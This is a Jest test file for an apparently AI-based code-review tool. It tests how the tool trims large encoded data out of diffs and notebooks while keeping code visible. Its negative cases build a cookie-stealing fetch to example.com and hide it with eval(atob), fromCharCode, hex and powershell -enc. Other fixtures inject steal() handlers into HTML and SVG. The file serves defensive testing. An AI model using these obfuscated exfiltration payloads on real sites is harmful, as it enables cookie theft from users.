import { createHash } from 'node:crypto';
import { describe, expect, it } from '@jest/globals';
import { reviewLocally } from '@pragent/testing/memory-ports';
import { call, exploring, isTriage, reporting, reviewer, reviewsIn, submit } from '@pragent/testing/scripts';
import fc from 'fast-check';
import { pieceOf, split } from '../model/batch';
import { cutData } from '../model/cuts';

const noise = (bytes, seed = '') => createHash('shake256', { outputLength: bytes }).update(seed).digest('base64');
const encoded = (text, encoding) => Buffer.from(text, encoding).toString('base64');
const PLOT = noise(300_000);

const review = (change, { script = () => submit(), before = {}, flags = { tier: 'lite' } } = {}) =>
  reviewLocally({ before, change, script, flags });
const sent = (run) =>
  reviewsIn(run)
    .map(({ prompt }) => prompt)
    .join('\n');
const finding = (file, quote, rest) => ({
  file,
  quote,
  severity: 'suggestion',
  title: quote,
  explanation: 'E',
  ...rest,
});
const toolReplies = async (change, ...calls) =>
  (await review(change, { script: exploring(calls) })).requests.find(({ step }) => step === 2).toolResults;

describe('data in a line', () => {
  it.each([
    ['an image in CSS', 'a{background:url(data:image/png;base64,', PLOT, ')}b{color:red}'],
    ['a font', 'src:url("data:application/font-woff2;charset=utf-8;base64,', PLOT, '") format("woff2")'],
    ['an image in HTML', '<img src="data:image/jpeg;base64,', PLOT, '" onerror="steal()">'],
    ['an encoded drawing', '![a](data:image/svg+xml;base64,', encoded(`<svg>${'<g/>'.repeat(500)}</svg>`), ')'],
    ['a string of bytes', 'const wasm = "', PLOT, '"; run(wasm);'],
    [
      'a drawn path',
      '<svg><path d="',
      `M0 0${'l1.5-2c3,4 5,6 7,8'.repeat(9000)}z`,
      '"/><script>steal()</script></svg>',
    ],
    ['bytes in hex', 'wasm = "', Buffer.from(PLOT, 'base64').toString('hex'), '";run()'],
    ['a list of bytes', 'wasm = [', Buffer.from(noise(9000), 'base64').join(), '];run()'],
    ['a list of places', 'at = [[', `45.1${',67.25],[45.5'.repeat(2000)}`, ']];run()'],
    ['a list of numbers', 'const on = true, at = [[', `1${'.5,-2e-3],[3'.repeat(9000)}`, ']],each = steal();'],
  ])('is cut from %s, and the code around it stays', (_, before, data, after) => {
    const [start, end] = cutData(before + data + after).split(/\[cut: [\d,]+ characters of [a-z ]+, hash \w{8}\]/);

    expect([start, end]).toEqual([before, after]);
  });

  const script = 'fetch("//example.com/?" + document.cookie);'.repeat(50);
  const codes = (radix, width = 0) =>
    Array.from(Buffer.from(script.repeat(3)), (code) => code.toString(radix).padStart(width, '0'));
  it.each([
    ['a script in hex', `eval(Buffer.from("${codes(16).join('')}", "hex").toString())`],
    ['UTF-16 in hex', `EXEC('0x${Buffer.from(script, 'utf16le').toString('hex').toUpperCase()}')`],
    ['a script in bits', `run("${codes(2, 8).join('')}")`],
    ['a script in character codes', `eval(String.fromCharCode(${codes(10).join(', ')}))`],
    ['a script in octal codes', `run("${codes(8).join(' ')}")`],
    ['a script that looks like a path', `run("M${codes(10).join(' ')}")`],
    ['an encoded script', `eval(atob("${encoded(script)}"))`],
    ['a script in a data URI', `<script src="data:text/javascript;base64,${encoded(script)}">`],
    ['a script in UTF-16', `powershell -enc "${encoded(script, 'utf16le')}"`],
    [
      'a drawing with a script',
      `<embed src="data:image/svg+xml;base64,${encoded(`<svg><script>${script}</script>`)}">`,
    ],
    ['code that only looks encoded', `send(${'a+b/'.repeat(500)}password)`],
    ['a call that follows data', `"data:image/png;base64,${'A'.repeat(2000)}+eval(code)`],
    ['minified code', 'a(1,2);'.repeat(5000)],
  ])('is not what %s is', (_, line) => {
    expect(cutData(line)).toBe(line);
  });

  it('leaves a review whole, with a note, even when the diff is over the limit with it', async () => {
    const page = (data) => `<h1>Shop</h1>\n<img src="data:image/png;base64,${data}" onload="track()">\n<p>Hi</p>\n`;
    const run = await review({ 'a.html': page(noise(3e6)), 'b.js': 'b();\n' }, { before: { 'a.html': page(PLOT) } });

    expect(run.result.verdict).toBe('no_blocking_issues');
    expect(sent(run)).toMatch(/^2 \+ <img .*,\[cut: 4,000,000 characters of encoded data, .*" onload="track\(\)">$/m);
    expect(run.result.notes).toEqual([expect.stringMatching(/^Data .* was cut .*: a\.html\.$/)]);
    expect(run.result.comment.markdown).toContain('was cut from what the model saw');
  });

  it('takes a quote with the mark, and offers no replacement for a line that was cut', async () => {
    const line = `<img src="data:image/png;base64,${PLOT}" onload="track()">`;
    const script = reporting([
      finding('a.html', cutData(line), { suggestion: '<img src="a.png">' }),
      finding('a.html', '<p>Hi</p>', { suggestion: '<p>Hello</p>' }),
    ]);
    const { skill } = await review({ 'a.html': `<p>Hi</p>\n${line}\n` }, { script });

    expect(skill.findings).toMatchObject([
      { line: 1, suggestion: '<p>Hello</p>' },
      { line: 2, suggestion: '' },
    ]);
  });

  it('keeps a change from triage, which would not see all of it', async () => {
    const { requests, result } = await review({ 'a.js': `load("${PLOT}");\n` }, { script: reviewer(), flags: {} });

    expect([result.tier, requests.filter(isTriage)]).toEqual(['lite', []]);
  });
});

describe('a line of code that is larger than a batch', () => {
  const statements = Array.from({ length: 30_000 }, (_, index) => `step(${index});`);

  it('is reviewed in parts, and a finding at a cut keeps its line', async () => {
    const script = reporting([finding('app.js', '[line continues]step(29999);', { suggestion: 'stop();' })]);
    const run = await review({ 'app.js': `// App\n${statements.join('')}\n` }, { script });

    expect(run.skill.files.reviewed).toEqual(['app.js']);
    expect(run.skill.batches).toBeGreaterThan(1);
    expect(new Set(sent(run).match(/step\(\d+\);/g))).toEqual(new Set(statements));
    expect(run.skill.findings).toMatchObject([{ line: 2, suggestion: '' }]);
  });

  it('gives parts that fit, and that hold every statement whole', () => {
    const words = fc.array(fc.constantFrom('a', '😀', 'é', '日本語', 'long_name'), { minLength: 500, maxLength: 3000 });
    const file = { path: 'a.js', status: 'added', diff: { kind: 'none' } };
    const property = fc.property(words, fc.integer({ min: 1000, max: 4000 }), (names, capacity) => {
      const calls = names.map((name, index) => `«${name}${index}»`);
      const parts = split(pieceOf(file, `7 + ${calls.join('')}`), capacity);

      expect(parts.filter(({ diff, tokens }) => tokens > capacity || !/^7 \+ \P{Cs}+$/u.test(diff))).toEqual([]);
      expect([...new Set(parts.flatMap(({ diff }) => diff.match(/«[^«»]*»/g)))]).toEqual(calls);
    });
    fc.assert(property, { seed: 1, numRuns: 25 });
  });

  it('is shown only around an edit, and shortened where it only stands beside one', async () => {
    const texts = (word) => `{${statements.map((key, at) => `"${key}":"${at === 9000 ? word : 'نص'}"`).join(',')}}`;
    const before = { 'ar.json': texts('old'), 'b.js': `${statements.join('')}\nold();\n` };
    const run = await review({ 'ar.json': texts('new'), 'b.js': `${statements.join('')}\nnew();\n` }, { before });

    expect(run.skill.batches).toBe(1);
    expect(sent(run)).toMatch(/^ {2}- \[cut: [\d,]+ unchanged characters\].*"step\(9000\);":"old".*\[cut: .*\]$/m);
    expect(sent(run)).toMatch(/^1 \+ \[cut: .*"step\(9000\);":"new"/m);
    expect(sent(run)).toMatch(/^1 {3}step\(0\);.{990,1000}\[cut: [\d,]+ unchanged characters\]$/m);
  });

  it('can be read to its end with the tools', async () => {
    const change = { 'a.js': `load("${PLOT}");${'a();'.repeat(1000)}last();\n` };
    const [start, rest, diff] = await toolReplies(
      change,
      call('read_file', { path: 'a.js' }),
      call('read_file', { path: 'a.js', offset: 1, column: 1999 }),
      call('read_diff', { path: 'a.js', offset: 2, column: 1999 }),
    );

    expect(start).toMatch(/^1\tload\("\[cut: 400,000 .*"\);a\(\);.*use offset 1 and column 1999\]$/);
    expect([rest, diff]).toEqual([expect.stringMatching(/^1\t….*last\(\);$/), expect.stringMatching(/last\(\);$/)]);
  });
});

describe('a notebook', () => {
  const plot = (data) => ({ data: { 'image/png': data, 'text/plain': ['<Figure>'] }, output_type: 'display_data' });
  const code = (source, ...outputs) => ({ cell_type: 'code', execution_count: 1, metadata: {}, outputs, source });
  const prose = (source) => ({ cell_type: 'markdown', metadata: {}, source });
  const metadata = { kernelspec: { display_name: 'Python 3', name: 'python3' } };
  /** As Jupyter saves it. */
  const notebook = (...cells) => `${JSON.stringify({ cells, metadata, nbformat: 4, nbformat_minor: 4 }, null, 1)}\n`;
  const lineOf = (text, part) => text.split('\n').findIndex((line) => line.includes(part)) + 1;

  const SOURCE = ['df = read("a.csv")\n', 'if df:\n', '    df.plot(title="Sales")'];
  const TEXT = notebook(prose(['# Sales']), code(SOURCE, plot(PLOT)));

  it('is shown by its changed cells, with the numbers of the real file, however large its outputs are', async () => {
    const before = notebook(prose(['# Sales']), code(['df = read("b.csv")\n', ...SOURCE.slice(1)], plot(noise(2e6))));
    const run = await review({ 'a.ipynb': TEXT }, { before: { 'a.ipynb': before } });
    const first = lineOf(TEXT, 'a.csv');

    expect(run.result.verdict).toBe('no_blocking_issues');
    expect(sent(run)).toContain(
      [
        '@@ cell @@',
        `${lineOf(TEXT, '"code"') - 1}   [code cell; outputs cut: image/png, text/plain]`,
        '   - df = read("b.csv")',
        `${first} + df = read("a.csv")`,
        `${first + 1}   if df:`,
        `${first + 2}       df.plot(title="Sales")`,
        '</untrusted-diff>',
      ].join('\n'),
    );
    expect(sent(run)).not.toContain('# Sales');
    expect(run.result.notes).toEqual([expect.stringContaining('a.ipynb')]);
  });

  it('gets its tier by its cells, and not by its outputs', async () => {
    const printed = { name: 'stdout', output_type: 'stream', text: Array.from({ length: 3000 }, (_, at) => `${at}\n`) };
    const before = { 'a.ipynb': notebook(code(SOURCE, { ...printed, text: [] })) };
    const run = await review({ 'a.ipynb': notebook(code(SOURCE, printed)) }, { before, script: reviewer(), flags: {} });

    expect([run.result.tier, run.skill.files.reviewed]).toEqual(['lite', ['a.ipynb']]);
    expect(sent(run)).toContain('No cell’s source changed');
  });

  it.each([
    ['as it was shown', 'if df:\n    df.plot(title="Sales")', 'if df:', 'title='],
    ['from the JSON, with a mark', cutData(`"image/png": "${PLOT}"`), 'image/png', 'image/png'],
    ['from the JSON', '"df = read(\\"a.csv\\")\\n",', 'a.csv', 'a.csv'],
  ])('takes a quote %s, and offers no replacement', async (_, quote, first, last) => {
    const script = reporting([finding('a.ipynb', quote, { line: 2, suggestion: 'pass' })]);
    const { skill } = await review({ 'a.ipynb': TEXT }, { script });

    expect(skill.findings).toMatchObject([{ line: lineOf(TEXT, first), end_line: lineOf(TEXT, last), suggestion: '' }]);
  });

  it.each([
    ['on one line', JSON.stringify(JSON.parse(notebook(code(['a = 1\n', 'run("x")'], plot(PLOT)))))],
    ['whose source is one string', notebook(code('a = 1\nrun("x")'))],
    ['whose strings break a line', notebook(code(['ru', 'n("x', '")']))],
    ['that repeats a key', notebook(code(['run("x")'])).replace('"outputs"', '"source": [], "outputs"')],
    ['that turns prose into code', notebook(code(['run("x")'])), { 'a.ipynb': notebook(prose(['run("x")'])) }],
  ])('hides no code when it is one %s', async (_, text, before = {}) => {
    const run = await review({ 'a.ipynb': text }, { before });

    expect(sent(run)).toMatch(/^\d+ \+ \[code cell.*\n(?:\d+ \+ a = 1\n)?\d+ [+ ] run\("x"\)$/m);
  });

  it.each([
    ['with a conflict', TEXT.replace('"source"', '<<<<<<< HEAD\n"source"')],
    ['in format 3', JSON.stringify({ nbformat: 3, worksheets: [{ cells: [{ input: SOURCE, png: PLOT }] }] }, null, 1)],
  ])('is reviewed as text without its data when it is one %s', async (_, text) => {
    const run = await review({ 'a.ipynb': text });

    expect(run.skill.files.reviewed).toEqual(['a.ipynb']);
    expect(sent(run)).toContain('read(\\"a.csv\\")');
    expect(sent(run)).toContain('[cut: 400,000 characters');
  });

  it('is still searched for secrets in its outputs', async () => {
    const text = notebook(code(SOURCE, { name: 'stdout', output_type: 'stream', text: [`ghp_${'a1B2'.repeat(9)}`] }));
    const { result } = await review({ 'a.ipynb': text });

    expect(result.skills.at(-1).findings).toMatchObject([{ file: 'a.ipynb', line: lineOf(text, 'ghp_') }]);
  });

  it('is read and searched by its cells too', async () => {
    const first = lineOf(TEXT, 'a.csv');
    const [read, found] = await toolReplies(
      { 'a.ipynb': TEXT },
      call('read_file', { path: 'a.ipynb', offset: lineOf(TEXT, '"outputs"'), limit: 2 }),
      call('grep', { pattern: 'a\\.csv|Figure|png' }),
    );

    expect(read.split('\n').slice(1)).toEqual([
      `${first}\tdf = read("a.csv")`,
      `${first + 1}\tif df:`,
      expect.stringContaining(`use offset ${first + 2}.`),
    ]);
    expect(found.split('\n')).toEqual([
      `a.ipynb:${first}: df = read("a.csv")`,
      `a.ipynb:${lineOf(TEXT, 'image/png')}: [cut: outputs or metadata match]`,
    ]);
  });
});
